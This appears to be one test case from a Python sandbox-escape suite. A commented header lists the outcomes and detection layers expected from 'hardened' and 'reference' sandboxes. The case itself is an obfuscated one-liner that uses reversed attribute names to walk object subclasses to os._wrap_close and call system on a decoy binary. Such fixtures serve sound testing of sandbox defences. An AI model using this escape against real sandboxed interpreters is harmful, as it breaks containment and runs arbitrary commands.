# ---
# title: Look every attribute up by a reversed name
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.blocked"], end: escaped, breaches: [exec]}
# ---
# The one attribute in the text is __getattribute__, whose wrapper also leads to object.
(lambda root: [get(get(c, "__tini__"[::-1]), "__slabolg__"[::-1])["metsys"[::-1]]("/opt/bin/decoy") for get in [root.__getattribute__] for c in get(root, "__ssalc__"[::-1]).__getattribute__(root, "__sessalcbus__"[::-1])() if "_wrap_close" in f"{c}"])((...).__getattribute__("__tini__"[::-1]).__getattribute__("__ssalcjbo__"[::-1]))
